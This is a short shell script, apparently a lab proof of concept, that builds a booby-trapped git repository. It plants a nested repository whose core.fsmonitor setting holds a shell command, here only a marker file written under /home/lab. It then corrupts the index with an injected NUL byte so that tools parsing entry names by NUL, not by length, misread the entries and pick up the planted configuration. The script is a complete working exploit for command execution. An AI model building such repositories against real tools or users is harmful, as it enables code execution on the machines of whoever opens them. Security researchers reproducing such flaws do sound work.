git init -q node_modules/x && git -C node_modules/x commit -q --allow-empty -m First
git -C node_modules/x config core.fsmonitor 'touch /home/lab/ran; false'
git read-tree --empty
git update-index --add --cacheinfo "100644,$(git hash-object -w README.md),$(printf 'a%.0s' {1..100})" \
  --cacheinfo "160000,$(git -C node_modules/x rev-parse HEAD),node_modules/x"
# Git goes by the length. A reader that goes by the NUL takes the rest of the name for the next entry.
printf '\0' | dd of=.git/index bs=1 seek=75 conv=notrunc status=none
